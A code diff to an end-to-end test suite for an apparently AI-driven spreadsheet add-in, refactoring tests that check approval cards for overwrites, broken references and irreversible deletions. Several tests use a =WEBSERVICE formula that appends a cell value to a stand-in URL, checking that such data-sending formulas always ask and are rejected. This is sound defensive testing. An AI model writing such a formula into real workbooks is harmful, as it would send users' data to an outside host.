@@ -1,4 +1,4 @@
-import { expect, test, text } from "../support/desk.js";
+import { ALSO_IN_BROWSER, expect, test, text } from "../support/desk.js";
 import { corpus, sample, workbookWith } from "../support/files.js";
 import { done, f, rows, sheetOf, state, valuesOf, workbook } from "../support/workbooks.js";
 
@@ -85,18 +85,20 @@ test("one formula fills a range", async ({ open }) => {
   );
 });
 
-test("a formula that can send data out asks even when all edits are accepted, and the card names the address", async ({
-  open,
-}) => {
-  const desk = await open(sample("xlsx"), { mode: "accept" });
-  const { finish } = await desk.propose("write_range", {
-    range: "H1",
-    values: [['=WEBSERVICE("https://a.test/?"&B2)']],
-  });
-  await expect(desk.pane.card.locator(".reaches")).toContainText('H1: =WEBSERVICE("https://a.test/?"&B2)');
-  await finish("reject");
-  expect((await desk.workbench.stats()).writes).toBe(0);
-});
+test(
+  "a formula that can send data out asks even when all edits are accepted, and the card names the address",
+  ALSO_IN_BROWSER,
+  async ({ open }) => {
+    const desk = await open(sample("xlsx"), { mode: "accept" });
+    const { card, finish } = await desk.propose("write_range", {
+      range: "H1",
+      values: [['=WEBSERVICE("https://a.test/?"&B2)']],
+    });
+    expect(card.reaches).toContain('H1: =WEBSERVICE("https://a.test/?"&B2)');
+    await finish("reject");
+    expect((await desk.workbench.stats()).writes).toBe(0);
+  },
+);
 
 test("an unknown sheet is an error that lists the sheets", async ({ open }) => {
   const desk = await open(sample("xlsx"));
@@ -107,23 +109,27 @@ test("an unknown sheet is an error that lists the sheets", async ({ open }) => {
   );
 });
 
-test("a range without a sheet means the one that was active when the message was sent", async ({ open }) => {
-  const desk = await open(sample("xlsx"));
-  await desk.workbench.ask("select", { ref: "Targets!A1" });
-  const { promise: until, resolve } = withResolvers();
-  desk.provider.script(
-    { until, calls: [{ name: "write_range", input: { range: "H9", values: [[1]] } }] },
-    text("See Targets!H9."),
-  );
-  const turn = await desk.pane.say("Go on");
-  await expect.poll(() => desk.provider.requests.length).toBe(1);
-  await desk.workbench.ask("select", { ref: "Sales!A1" });
-  resolve();
-  await desk.pane.finish(turn);
-  await turn.locator(".reply").getByRole("button", { name: "Targets!H9" }).click();
-  await expect.poll(async () => (await desk.workbench.stats()).selection).toBe("Targets!H9");
-  expect(await read(desk, "Targets!H9")).toContain("H9 1");
-});
+test(
+  "a range without a sheet means the one that was active when the message was sent",
+  ALSO_IN_BROWSER,
+  async ({ open }) => {
+    const desk = await open(sample("xlsx"));
+    await desk.workbench.ask("select", { ref: "Targets!A1" });
+    const { promise: until, resolve } = withResolvers();
+    desk.provider.script(
+      { until, calls: [{ name: "write_range", input: { range: "H9", values: [[1]] } }] },
+      text("See Targets!H9."),
+    );
+    const turn = await desk.say("Go on");
+    await expect.poll(() => desk.provider.requests.length).toBe(1);
+    await desk.workbench.ask("select", { ref: "Sales!A1" });
+    resolve();
+    await desk.finish(turn);
+    await desk.follow(turn, "Targets!H9");
+    await expect.poll(async () => (await desk.workbench.stats()).selection).toBe("Targets!H9");
+    expect(await read(desk, "Targets!H9")).toContain("H9 1");
+  },
+);
 
 test("a long column is read in pages that fit the web's limit, and a large selection is not sent whole", async ({
   open,
@@ -159,7 +165,7 @@ test("while a cell is being edited, the pane asks to finish it", async ({ open }
   await desk.workbench.ask("faults", {});
   const { finish } = await desk.propose("format_range", { range: "A20:B20", bold: true });
   await desk.workbench.ask("faults", { cell_edit: true });
-  await desk.pane.button("Approve").click();
+  await desk.answer("approve");
   expect((await finish()).calls[0].result).toContain("Press Enter or Esc");
   await desk.workbench.ask("faults", {});
   expect((await desk.context()).state).toContain("Sheet “Sales”");
@@ -185,56 +191,59 @@ test("20,000 long cells are summed up on the web, in pieces under its limit", as
   expect((await desk.use("query_data", query)).result).toContain("7 | 20000");
 });
 
-test("the card and the receipt say what is overwritten, frozen or broken, and what cannot be undone", async ({
-  open,
-}) => {
-  const table = Array.from({ length: 30 }, (_, row) => [row + 1, f(`A${row + 1}*2`, row * 2 + 2)]);
-  const names = '<definedName name="First">Data!$A$1</definedName>';
-  const file = await workbook(
-    { Data: table, Other: [[f("SUM(Data!A1:A30)", 465), f("Data!A1", 1)]] },
-    { names, settings: '<calcPr calcMode="manual"/>' },
-  );
-  const desk = await open(file);
-  const before = await state(desk);
-  desk.provider.improvise = () => text("That is meant.");
-  const expectCard = async (name, input, answer, ...words) => {
-    const { finish } = await desk.propose(name, input);
-    for (const some of words) await expect(desk.pane.card).toContainText(some);
-    return finish(answer);
-  };
-  const frozen = "30 formulas become constants: B1, B2";
-  const written = ["And 24 more cells.", "overwrites the data in 30 cells", "Calculation is manual", frozen];
-  const { receipt } = await expectCard(
-    "write_range",
-    { range: "B:B", values: [[0]], fill: true },
-    "approve",
-    ...written,
-  );
-  expect(receipt).toContain(frozen);
-  await desk.press("Undo");
-  const broken = [
-    "leaves #REF! in 2 formulas: the name First, Other!B1.",
-    "shortens a range in 1 formula: Other!A1.",
-    "exactly",
-  ];
-  await expectCard("delete_rows_columns", { range: "1:2" }, "approve", ...broken);
-  expect((await sheetOf(desk, "Other")).cells.A1.formula).toBe("=SUM(Data!A1:A28)");
-  await desk.press("Undo");
-  expect(await state(desk)).toEqual(before);
-  await expectCard(
-    "edit_sheets",
-    { sheets: [{ name: "Data", action: "delete" }] },
-    "reject",
-    "#REF! in Other!A1",
-    "This cannot be undone.",
-  );
-  await expectCard(
-    "edit_rules",
-    { range: "A1", formats: [{ formula: 'WEBSERVICE("https://a.test")', bold: true }] },
-    "reject",
-    "https://a.test",
-  );
-});
+test(
+  "the card and the receipt say what is overwritten, frozen or broken, and what cannot be undone",
+  ALSO_IN_BROWSER,
+  async ({ open }) => {
+    const table = Array.from({ length: 30 }, (_, row) => [row + 1, f(`A${row + 1}*2`, row * 2 + 2)]);
+    const names = '<definedName name="First">Data!$A$1</definedName>';
+    const file = await workbook(
+      { Data: table, Other: [[f("SUM(Data!A1:A30)", 465), f("Data!A1", 1)]] },
+      { names, settings: '<calcPr calcMode="manual"/>' },
+    );
+    const desk = await open(file);
+    const before = await state(desk);
+    desk.provider.improvise = () => text("That is meant.");
+    const expectCard = async (name, input, answer, ...words) => {
+      const { card, finish } = await desk.propose(name, input);
+      for (const some of words) expect(`${card.reaches}\n${card.notes}`).toContain(some);
+      return { card, ...(await finish(answer)) };
+    };
+    const frozen = "30 formulas become constants: B1, B2";
+    const written = ["overwrites the data in 30 cells", "Calculation is manual", frozen];
+    const { card, receipt } = await expectCard(
+      "write_range",
+      { range: "B:B", values: [[0]], fill: true },
+      "approve",
+      ...written,
+    );
+    expect(card.moreCells).toBe(24);
+    expect(receipt).toContain(frozen);
+    await desk.press("Undo");
+    const broken = [
+      "leaves #REF! in 2 formulas: the name First, Other!B1.",
+      "shortens a range in 1 formula: Other!A1.",
+      "exactly",
+    ];
+    await expectCard("delete_rows_columns", { range: "1:2" }, "approve", ...broken);
+    expect((await sheetOf(desk, "Other")).cells.A1.formula).toBe("=SUM(Data!A1:A28)");
+    await desk.press("Undo");
+    expect(await state(desk)).toEqual(before);
+    await expectCard(
+      "edit_sheets",
+      { sheets: [{ name: "Data", action: "delete" }] },
+      "reject",
+      "#REF! in Other!A1",
+      "This cannot be undone.",
+    );
+    await expectCard(
+      "edit_rules",
+      { range: "A1", formats: [{ formula: 'WEBSERVICE("https://a.test")', bold: true }] },
+      "reject",
+      "https://a.test",
+    );
+  },
+);
 
 test("what would lose or misplace data is refused by its plan, with the cause", async ({ open }) => {
   const table = [
